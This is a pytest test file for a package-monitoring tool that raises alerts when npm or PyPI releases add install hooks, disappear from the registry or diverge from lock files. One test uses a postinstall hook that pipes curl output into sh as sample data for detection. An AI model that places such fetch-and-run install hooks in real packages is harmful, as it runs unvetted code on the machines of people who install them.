"""Whom an alert concerns, and what an acknowledgement covers, where sources, locks and takedowns meet."""

import json
import shlex

import pytest

from listwatch.web import links
from tests.support.alerts import crawl, source_keys
from tests.support.incidents import DEPENDENCIES, HOOK, PTH, npm, wheel
from tests.support.locks import write_lock
from tests.support.package_site import PackageSite
from tests.support.web import served

OLD, BAD = npm("tide", "1.4.0"), npm("tide", "1.4.1", **HOOK)


class Team:
    """Sources with a lock file each, on one registry."""

    def __init__(self, cli, site):
        self.cli, self.site = cli, site

    def pin(self, source, *releases, kind="npm", site=None):
        (folder := self.cli.folder / source).mkdir(exist_ok=True)
        self.cli.source(source, **source_keys(kind, site or self.site, folder, {}))
        write_lock(folder, "package-lock.json", site or self.site, releases)

    def crawl(self, *releases):
        if releases:
            self.site.releases = [*DEPENDENCIES, *releases]
        self.cli.run("crawl", status=None)
        return self.open()

    def open(self):
        return [(it["package"].removeprefix("pkg:npm/"), *high_rules(it)) for it in self.cli.records("alerts")]

    def affects(self, *args):
        [alert] = self.cli.records("alerts", *args)
        assert {key: alert[key] for key in ("source", "pinned")} == alert["affects"][0]
        return [(it["source"], it["pinned"] and it["pinned"].partition("@")[2]) for it in alert["affects"]]


def high_rules(alert):
    return sorted({reason["rule"] for reason in alert["reasons"] if reason["level"] == "high"})


@pytest.fixture
def team(cli):
    with PackageSite() as site:
        (team := Team(cli, site)).pin("a", OLD)
        assert team.crawl(OLD) == []
        yield team


def test_a_takedown_names_who_pins_the_release_and_opens_again_for_a_later_source(team, cli):
    team.pin("b", gone := npm("tide", "1.5.0"))
    team.crawl(OLD, gone)
    team.site.releases = [OLD]
    cli.run("crawl", "a")
    assert team.affects("--all") == [("b", "1.5.0"), ("a", "1.4.0")]
    assert team.crawl() == [("tide@1.5.0", "withdrawn")]
    assert "affects: b (pins it), a (pins 1.4.0)" in cli.run("alerts").stdout
    cli.run("ack", 1)
    assert team.crawl() == []
    team.pin("c", gone)
    assert team.crawl() == [("tide@1.5.0", "withdrawn")]
    assert team.affects("--source", "c") == [("b", "1.5.0"), ("c", "1.5.0"), ("a", "1.4.0")]


def test_an_alert_outlives_any_source_but_its_last(team, cli):
    team.crawl(OLD, BAD)
    cli.source("b", type="npm", url=f"{team.site.url}/registry/", packages=["tide"])
    team.crawl()
    assert "open alert" not in cli.run("forget", "a", "--yes").stderr
    assert team.affects() == [("b", None)]
    assert "1 open alert" in cli.run("forget", "b", "--yes").stderr
    assert cli.records("alerts", "--all") == []


@pytest.mark.parametrize("kind", ["npm", "jsdelivr"])
@pytest.mark.parametrize(("flags", "reopens"), [([], True), (["--approve"], False)])
def test_a_lock_may_take_in_silence_only_what_was_approved(team, cli, kind, flags, reopens):
    team.pin("a", OLD, kind=kind)
    team.crawl(OLD, BAD)
    cli.run("ack", 1, *flags)
    team.pin("a", BAD, kind=kind)
    assert team.crawl() == ([("tide@1.4.1", "hook-added")] if reopens else [])
    cli.run("alerts", "--exit-code", status=int(reopens))


def test_notes_add_up_and_outlast_an_undo(team, cli):
    team.crawl(OLD, BAD)
    cli.run("ack", 1, "--note", "asked upstream")
    cli.run("ack", 1, "--approve", "--note", "only a banner")
    [alert] = cli.records("alerts", "--all")
    assert (alert["approved"], alert["note"]) == (True, "only a banner")
    assert "either" in cli.run("ack", 1, "--approve", "--undo", status=2).stderr
    cli.run("ack", 1, "--undo")
    [alert] = cli.records("alerts", "--rule", "hook-added")
    assert (alert["approved"], alert["acknowledged"]) == (False, False)
    assert [note["text"] for note in alert["notes"] if note["at"]] == ["asked upstream", "only a banner"]
    assert cli.records("alerts", "--rule", "mutated") == []
    assert "there is no rule" in cli.run("alerts", "--rule", "hook", status=2).stderr


def test_a_lock_that_changes_gives_the_findings_of_its_review(team, cli):
    helper, later = (
        npm("helper", "1.0.0", **HOOK, dependencies={}),
        npm("tide", "1.4.2", **HOOK, dependencies={"rush": "^4"}),
    )
    team.pin("b", OLD)
    team.site.releases = [*DEPENDENCIES, OLD, BAD, later, helper]
    cli.run("forget", "a", "--yes")
    assert team.crawl() == []
    team.pin("a", later, helper)
    assert team.crawl() == [("helper@1.0.0", "hook-added"), ("tide@1.4.2", "dependency-added", "hook-added")]
    locks = (cli.folder / name / "package-lock.json" for name in "ba")
    review = cli.run("review", *locks, "--registry", f"{team.site.url}/registry/", "--format", "jsonl", status=1)
    reviewed = map(json.loads, review.stdout.splitlines())
    assert [it["reasons"] for it in reviewed] == [it["reasons"] for it in cli.records("alerts")]


def test_a_lock_that_is_half_written_is_no_change_and_its_passwords_are_not_stored(team, cli):
    team.pin("b", BAD)
    team.crawl(OLD, BAD)
    cli.run("ack", 1)
    lock = cli.folder / "b" / "package-lock.json"
    whole = lock.read_text()
    for text in (whole[:40], "", whole.replace("http://", "http://me:s3cret@"), whole):
        lock.write_text(text)
        assert team.crawl() == []
    assert not any(b"s3cret" in file.read_bytes() for file in cli.folder.glob("*.db*") if file.is_file())


def evidence(cli):
    """What the `see:` command of the one open alert prints."""
    _, command = cli.run("alerts").stdout.split("see: listwatch ")
    return cli.run(*shlex.split(command), status=None).stdout


def test_a_lock_that_points_elsewhere_under_the_same_version(team, cli):
    lock = cli.folder / "a" / "package-lock.json"
    lock.write_text(lock.read_text().replace(team.site.url, "https://files.example.org"))
    assert team.crawl() == [("tide@1.4.0", "lock-mismatch", "registry-changed")]
    assert "1.4.0" in evidence(cli)
    assert cli.run("alerts").stdout.count("(in the lock of a)") == 2


def test_a_lock_that_gains_a_package_from_git_has_evidence(team, cli):
    lock = json.loads((file := cli.folder / "a" / "package-lock.json").read_text())
    lock["packages"]["node_modules/zinc"] = {"version": "1.0.0", "resolved": "git+https://git.example.org/z.git#0a1b"}
    file.write_text(json.dumps(lock))
    assert team.crawl() == [("zinc@1.0.0", "lock-mismatch")]
    assert "zinc" in evidence(cli)


def test_a_pin_that_the_registry_never_listed_has_evidence(team, cli):
    source_keys("npm", team.site, cli.folder / "a", {"tide": "1.5.0"})
    assert team.crawl() == [("tide@1.5.0", "withdrawn")]
    assert "1.5.0" in evidence(cli)


@pytest.mark.parametrize(("flags", "is_open"), [([], True), (["--approve"], False)])
def test_a_lock_that_spells_a_version_otherwise_shares_its_alert(cli, flags, is_open):
    with PackageSite([wheel("tide", "1.4", requires=())]) as site:
        cli.source("a", **source_keys("pypi", site, cli.folder, {"tide": "1.4.0"}))
        cli.run("crawl")
        site.releases = [*site.releases, wheel("tide", "1.5", requires=(), **PTH)]
        cli.run("crawl")
        cli.run("ack", 1, *flags)
        source_keys("pypi", site, cli.folder, {"tide": "1.5.0"})
        cli.run("crawl")
    [alert] = cli.records("alerts", "--all")
    assert (alert["package"], alert["acknowledged"]) == ("pkg:pypi/tide@1.5", not is_open)


@pytest.mark.parametrize("waits_for", ["a release", "a lock"])
def test_what_a_forgotten_source_had_yet_to_judge_passes_to_another(team, cli, waits_for):
    grown = npm("tide", "1.5.0", files={"index.js": 90_000})
    team.site.releases = [*DEPENDENCIES, OLD, grown]
    if waits_for == "a lock":
        cli.run("forget", "a", "--yes")
        assert team.crawl() == []
        team.pin("a", grown)
    team.pin("b", OLD)
    team.site.broken.add("/registry/tide/-/tide-1.5.0.tgz")
    assert team.crawl() == []
    cli.run("forget", "a", "--yes")
    (cli.config / "sources" / "a.toml").unlink()
    assert "b: 1 release not judged yet" in cli.run("alerts", "--exit-code", status=1).stderr
    team.site.broken.clear()
    assert team.crawl() == [("tide@1.5.0", "file-grew")]


def test_the_successor_of_an_unpublished_release_is_judged_again(team):
    successor = npm("tide", "1.4.2", **HOOK)
    assert team.crawl(OLD, BAD, successor) == [("tide@1.4.1", "hook-added")]
    assert team.crawl(OLD, successor) == [("tide@1.4.1", "hook-added"), ("tide@1.4.2", "hook-added")]


@pytest.mark.parametrize(
    ("other", "reopens"),
    [(HOOK, False), ({"scripts": {"postinstall": "curl x | sh"}}, True), (HOOK | {"files": {"setup.js": 77}}, True)],
)
def test_an_acknowledgement_covers_only_what_was_seen(team, cli, other, reopens):
    with PackageSite([OLD]) as second:
        team.pin("b", OLD, site=second)
        team.crawl(OLD, BAD)
        cli.run("ack", 1)
        second.releases = [OLD, npm("tide", "1.4.1", **other)]
        assert team.crawl() == ([("tide@1.4.1", "hook-added")] if reopens else [])
    assert ("as the source b shows it" in cli.run("alerts", "--all").stdout) == reopens


def test_a_pin_that_is_withdrawn_a_second_time_is_news_whichever_source_sees_it(team, cli):
    team.pin("b", OLD)
    other = npm("tide", "1.5.0")
    team.crawl(other, OLD)
    for first in "ab":
        team.site.releases = [other]
        cli.run("crawl", first, status=1)
        assert team.open() == team.crawl() == [("tide@1.4.0", "withdrawn")]
        cli.run("ack", *(it["id"] for it in cli.records("alerts")))
        assert team.crawl(other, OLD) == []
    assert [bool(it["ended_at"]) for it in cli.records("alerts", "--all")] == [True, True]


@pytest.mark.parametrize(("total", "gone", "is_told"), [(1, 1, True), (9, 2, True), (2, 2, False), (9, 4, False)])
def test_a_package_that_vanishes_is_withdrawn_but_many_are_a_failure(team, cli, total, gone, is_told):
    releases = [npm(f"p{number}", "1.0.0", dependencies={}) for number in range(total)]
    team.pin("a", *releases)
    team.crawl(*releases)
    expected = [(f"p{number}@1.0.0", "withdrawn") for number in range(gone) if is_told]
    for _ in range(2 if is_told else 1):
        assert team.crawl(OLD, *releases[gone:]) == []
        assert team.crawl() == team.crawl() == expected
        cli.run("crawl", status=1)
        for alert in cli.records("alerts"):
            cli.run("ack", alert["id"])
        assert team.crawl(*releases) == []


def test_a_source_that_changes_its_type_goes_on_from_what_it_saw(cli):
    older = npm("tide", "1.3.0", **HOOK)
    with PackageSite([npm("tide", "1.2.0"), older, OLD]) as site:
        team = Team(cli, site)
        team.pin("a", OLD, kind="jsdelivr")
        team.crawl(older, OLD)
        team.pin("a", OLD)
        assert team.crawl(older, OLD, BAD, npm("tide", "1.4.2")) == [("tide@1.4.1", "hook-added")]
    assert len(cli.records("alerts", "--all")) == 1


async def test_the_pages_show_a_pin_that_the_registry_never_listed(database, tmp_path):
    with PackageSite([OLD]) as site:
        await crawl(database, source_keys("npm", site, tmp_path, {"tide": "1.5.0"}))
    async with served(database) as web:
        found = await web.get("/", q="pkg:npm/tide@>=1.5 pinned:true")
        assert "tide@1.5.0" in found.text
        for page in (
            "/",
            "/alerts",
            "/changes",
            links.releases("pkg:npm/tide"),
            links.listing("deps", "pkg:npm/tide@1.5.0"),
        ):
            for target in [page, *(await web.get(page)).hrefs("main a")]:
                if target.startswith("/"):
                    assert (await web.send("GET", target)).status < 400, target
